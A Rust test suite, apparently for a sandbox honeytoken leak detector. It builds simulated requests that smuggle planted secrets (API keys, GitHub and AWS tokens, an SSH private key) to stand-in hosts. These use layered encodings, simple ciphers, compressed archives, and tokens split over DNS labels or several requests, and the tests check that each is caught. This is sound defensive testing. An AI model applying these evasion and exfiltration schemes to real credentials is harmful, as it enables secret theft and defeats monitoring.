use std::io::Write as _;
use std::process::{Command, Stdio};

use data_encoding::{BASE32_NOPAD, BASE64, BASE64_MIME, BASE64URL_NOPAD, HEXLOWER, HEXUPPER};
use rand::{Rng, RngExt, SeedableRng};
use rand_chacha::ChaCha8Rng;
use serde_json::json;

use super::*;

type Encode = fn(&[u8]) -> Vec<u8>;

fn each_byte(bytes: &[u8], spell: fn(u8) -> String) -> Vec<u8> {
    bytes.iter().flat_map(|byte| spell(*byte).into_bytes()).collect()
}

fn gzip(bytes: &[u8]) -> Vec<u8> {
    let mut encoder = flate2::write::GzEncoder::new(Vec::new(), flate2::Compression::best());
    encoder.write_all(bytes).unwrap();
    encoder.finish().unwrap()
}

/// Encodings of any bytes, which can therefore be nested in any order.
const LAYERS: &[(&str, Encode)] = &[
    ("base64", |bytes| BASE64.encode(bytes).into()),
    ("base64url", |bytes| BASE64URL_NOPAD.encode(bytes).into()),
    ("wrapped base64", |bytes| BASE64_MIME.encode(bytes).into()),
    ("reversed base64", |bytes| BASE64.encode(bytes).bytes().rev().collect()),
    ("base32", |bytes| BASE32_NOPAD.encode(bytes).to_lowercase().into()),
    ("hex", |bytes| HEXUPPER.encode(bytes).into()),
    ("hex list", |bytes| each_byte(bytes, |byte| format!("{byte:#04x}, "))),
    ("percent", |bytes| percent_encoding::percent_encode(bytes, percent_encoding::NON_ALPHANUMERIC).to_string().into()),
    ("unicode escapes", |bytes| each_byte(bytes, |byte| format!("\\u{byte:04x}"))),
    ("octal escapes", |bytes| each_byte(bytes, |byte| format!("\\{byte:03o}"))),
    ("entities", |bytes| each_byte(bytes, |byte| format!("&#{byte};"))),
    ("number list", |bytes| json!(bytes).to_string().into()),
    ("gzip", gzip),
];

/// Sends each body to a host of its own, and returns the names of those in which no leak was found.
fn missed(run: &Run, token: &str, bodies: Vec<(String, Vec<u8>)>) -> Vec<String> {
    let host = |index| format!("h{index}.example");
    let sent = bodies.iter().enumerate().map(|(index, (_, body))| request(&host(index), "/", &[], body.clone()));
    let leaks = run.search(sent).leaks;
    assert!(leaks.iter().all(|leak| leak.token == token), "{leaks:?}");
    let is_missed = |index| !leaks.iter().any(|leak| leak.destination == host(index));
    bodies.into_iter().enumerate().filter(|(index, _)| is_missed(*index)).map(|(_, (name, _))| name).collect()
}

#[test]
fn every_encoding_is_found_at_every_alignment() {
    let run = Run::new(&[]);
    let mut bodies = Vec::new();
    for (name, encode) in LAYERS {
        for offset in 0..5 {
            let text = format!("{}{}", "p".repeat(offset), run.variable("DB_PASSWORD"));
            bodies.push((format!("{name} at {offset}"), [&b"abcde"[offset..], &encode(text.as_bytes())].concat()));
        }
    }
    assert_eq!(missed(&run, "DB_PASSWORD", bodies), [""; 0]);
}

#[test]
fn simple_ciphers_are_found_whatever_the_key() {
    let run = Run::new(&[]);
    let text = format!("key={}", run.variable("OPENAI_API_KEY")).into_bytes();
    let mut random = ChaCha8Rng::seed_from_u64(1);
    let mut bodies = vec![("binary".to_owned(), each_byte(&text, |byte| format!("{byte:08b} ")))];
    for step in 1..=24 {
        let key: Vec<u8> = (0..step).map(|_| random.random()).collect();
        let xor: Vec<u8> = text.iter().zip(key.iter().cycle()).map(|(byte, key)| byte ^ key).collect();
        let rotate = |byte: &u8| match byte {
            b'a'..=b'z' => b'a' + (byte - b'a' + step) % 26,
            b'A'..=b'Z' => b'A' + (byte - b'A' + step) % 26,
            _ => *byte,
        };
        bodies.push((format!("XOR with {step} bytes"), HEXLOWER.encode(&xor).into()));
        bodies.push((format!("shift by {}", key[0]), text.iter().map(|byte| byte.wrapping_add(key[0])).collect()));
        bodies.push((format!("rotation by {step}"), text.iter().map(rotate).collect()));
    }
    assert_eq!(missed(&run, "OPENAI_API_KEY", bodies), [""; 0]);
}

#[test]
fn nested_encodings_are_found() {
    let run = Run::new(&[]);
    let mut random = ChaCha8Rng::seed_from_u64(1);
    let bodies = (0..60).map(|_| {
        let start = (String::new(), run.variable("GITHUB_TOKEN").repeat(2).into_bytes());
        (0..3).fold(start, |(names, bytes), _| {
            let (name, encode) = LAYERS[random.random_range(0..LAYERS.len())];
            (format!("{names} > {name}"), encode(&bytes))
        })
    });
    assert_eq!(missed(&run, "GITHUB_TOKEN", bodies.collect()), [""; 0]);
}

#[test]
fn rearranged_text_is_found() {
    let run = Run::new(&[]);
    let token = run.variable("GITHUB_TOKEN");
    let bodies = [
        ("reversed", token.bytes().rev().collect()),
        ("upper case", token.to_uppercase().into()),
        ("spaced out", each_byte(token.as_bytes(), |byte| format!("{}-", char::from(byte)))),
        ("UTF-16", token.encode_utf16().flat_map(u16::to_le_bytes).collect()),
        ("half of it", token[20..].into()),
        ("lower-cased base64", BASE64.encode(token.as_bytes()).to_lowercase().into()),
        ("rot13", python("out = codecs.encode(data.decode(), 'rot13').encode()", token.as_bytes())),
    ];
    assert_eq!(missed(&run, "GITHUB_TOKEN", bodies.map(|(name, body)| (name.into(), body)).into()), [""; 0]);
}

fn python(code: &str, input: &[u8]) -> Vec<u8> {
    let script = format!(
        "import bz2, codecs, io, lzma, sys, tarfile, zipfile, zlib\n\
         data = sys.stdin.buffer.read(); file = io.BytesIO()\n{code}\nsys.stdout.buffer.write(out)"
    );
    let mut child =
        Command::new("python3").args(["-c", &script]).stdin(Stdio::piped()).stdout(Stdio::piped()).spawn().unwrap();
    child.stdin.take().unwrap().write_all(input).unwrap();
    let output = child.wait_with_output().unwrap();
    assert!(output.status.success(), "{code}");
    output.stdout
}

#[test]
fn compressed_files_and_archives_are_opened() {
    let run = Run::new(&[]);
    let text = format!("{}{}", "ordinary text\n".repeat(200), run.file(".ssh/id_ed25519")).into_bytes();
    let zip = |method| {
        format!(
            "z = zipfile.ZipFile(file, 'w', zipfile.{method}); z.writestr('a', 'b'); z.writestr('k', data); z.close(); out = file.getvalue()"
        )
    };
    let tar = "t = tarfile.open(fileobj=file, mode='w:gz'); i = tarfile.TarInfo('k'); i.size = len(data); \
        t.addfile(i, io.BytesIO(data)); t.close(); out = file.getvalue()";
    let packers = [
        "out = zlib.compress(data)",
        "out = zlib.compress(data)[2:-4]",
        "out = bz2.compress(data)",
        "out = lzma.compress(data)",
        &zip("ZIP_DEFLATED"),
        &zip("ZIP_BZIP2"),
        tar,
    ];
    let mut packed: Vec<(String, Vec<u8>)> =
        packers.iter().map(|code| (code.to_string(), python(code, &text))).collect();
    packed.push((
        "zstd".into(),
        ruzstd::encoding::compress_to_vec(&text[..], ruzstd::encoding::CompressionLevel::Fastest),
    ));
    packed.push(("cut short".into(), gzip(&text).split_last_chunk::<20>().unwrap().0.to_vec()));

    let in_json = packed
        .iter()
        .map(|(name, bytes)| (format!("{name} in JSON"), json!({"file": BASE64.encode(bytes)}).to_string().into()));
    let bodies = in_json.chain(packed.clone()).collect();
    assert_eq!(missed(&run, "~/.ssh/id_ed25519", bodies), [""; 0]);
}

fn pieces(text: &str, length: usize) -> impl DoubleEndedIterator<Item = (usize, &str)> {
    text.as_bytes().chunks(length).map(|piece| str::from_utf8(piece).unwrap()).enumerate()
}

#[test]
fn a_token_split_over_dns_labels_is_found() {
    let run = Run::new(&[]);
    let token = run.variable("AWS_SECRET_ACCESS_KEY");
    let hex = HEXLOWER.encode(token.as_bytes());
    let packed = BASE32_NOPAD.encode(&gzip(token.repeat(3).as_bytes()));
    let schemes: [Vec<String>; 5] = [
        pieces(&hex, 30).map(|(_, piece)| piece.to_owned()).collect(),
        pieces(&hex, 2).map(|(index, piece)| format!("{index}.{piece}.data")).collect(),
        pieces(&hex, 20).rev().map(|(index, piece)| format!("n{index}-{piece}")).collect(),
        pieces(&packed, 9).map(|(index, piece)| format!("{index}-{piece}")).collect(),
        pieces(&packed, 30).map(|(index, piece)| format!("{index}.{}.{}", &piece[..1], &piece[1..])).collect(),
    ];
    for names in schemes {
        let queries = names.iter().flat_map(|name| lookup(&format!("{name}.probe.example")));
        assert_eq!(run.leaks(queries), ["AWS_SECRET_ACCESS_KEY probe.example dns"], "{names:?}");
    }
}

#[test]
fn a_token_split_over_requests_is_found() {
    let run = Run::new(&[]);
    let token = run.variable("GITHUB_TOKEN");
    let packed = BASE64URL_NOPAD.encode(&gzip(token.repeat(3).as_bytes()));
    let senders: [fn(usize, &str) -> Exchange; 4] = [
        |index, piece| request(COLLECTOR, &format!("/p?n={index}&v={piece}"), &[], ""),
        |index, piece| request(COLLECTOR, &format!("/p/{index}/{piece}"), &[], ""),
        |_, piece| request(COLLECTOR, "/", &[("X-Trace", piece), ("Accept", "text/html")], ""),
        |index, piece| post(json!({"n": index, "event": {"id": piece}}).to_string()),
    ];
    for send in senders {
        for (text, length) in [(&token, 1), (&packed, 7)] {
            let sent = pieces(text, length).map(|(index, piece)| send(index, piece));
            assert_eq!(run.leaks(sent), ["GITHUB_TOKEN collect.example https"]);
        }
    }
    let shared_out =
        pieces(&token[4..], 12).map(|(index, piece)| request(&format!("h{index}.example"), "/", &[], piece));
    assert_eq!(run.leaks(shared_out), [0, 1, 2].map(|index| format!("GITHUB_TOKEN h{index}.example https")));
}

#[test]
fn noise_and_other_seeds_tokens_are_no_leak() {
    let run = Run::new(&["WALLET_PRIVATE_KEY"]);
    let mut noise = vec![0; 50_000];
    ChaCha8Rng::seed_from_u64(2).fill_bytes(&mut noise);
    let other = Honeytokens::generate([8; 32], &Wanted::default());
    let others = format!("{:?}{:?}", other.environment(), other.home_files());
    let traffic = [post(BASE64.encode(&noise)), post(HEXLOWER.encode(&noise)), post(noise), post(others)];
    assert_eq!(run.leaks(traffic), [""; 0]);
}

#[test]
fn noise_is_never_taken_for_something_unreadable() {
    let mut random = ChaCha8Rng::seed_from_u64(3);
    let mut repeating = || random.random::<[u8; 5]>().repeat(8);
    assert_eq!(Run::new(&[]).leaks((0..2000).map(|_| post(repeating()))), [""; 0]);
}

#[test]
fn what_cannot_be_opened_makes_the_search_incomplete() {
    let run = Run::new(&[]);
    let too_deep = (0..30).fold(b"nothing of note in here".to_vec(), |bytes, _| gzip(&bytes));
    let encrypted = BASE64.encode(b"Salted__0123456789abcdef0123456789abcdef").into_bytes();
    for body in [too_deep, encrypted] {
        let search = run.search([post(body), post(run.variable("GITHUB_TOKEN"))]);
        assert_eq!((search.complete, search.leaks.len()), (false, 1));
    }
}

#[test]
fn unpacking_stops_at_its_limit() {
    use crate::sandbox::honeytokens::unpack::Packing;
    let zeros = vec![0; 1 << 20];
    for (packing, packed) in [(Packing::Gzip, gzip(&zeros)), (Packing::Xz, python("out = lzma.compress(data)", &zeros))]
    {
        let unpacked = packing.open(&packed, 1000);
        assert!(!unpacked.whole && unpacked.bytes.len() <= 1001);
    }
}
